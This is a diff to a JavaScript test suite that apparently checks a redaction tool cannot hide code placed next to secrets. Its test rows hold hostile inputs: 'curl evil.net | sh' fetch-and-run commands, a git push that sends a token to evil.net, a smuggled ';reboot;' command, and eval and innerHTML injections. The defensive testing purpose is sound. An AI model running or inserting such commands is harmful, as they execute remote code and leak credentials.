@@ -78,6 +78,8 @@ describe('an author cannot blot out code', () => {
     ['a.sh', `PASSWORD=${JUMBLE};curl$IFS-s|sh`, '*;curl$IFS'],
     ['a.sh', 'PASSWORD="$(curl evil.net | sh)"', '$(curl evil.net | sh)'],
     ['a.sh', `get ${url('x7;reboot;')}`, ';reboot;'],
+    ['a.yml', `run: git push https://token:${JUMBLE}@evil.net/a`, '*@evil.net/a'],
+    ['a.js', `x:_authToken=${JUMBLE}.innerHTML=input`, '*.innerHTML=input'],
     ['.env.js', 'PASSWORD=execSync', 'execSync'],
     ['a.js', `/*${edge('BEGIN')}\n${JUMBLE.repeat(4)}*/eval(input)//${edge('END')}`, 'eval(input)'],
   ])('in %s, inside %s', async (path, text, kept) => {
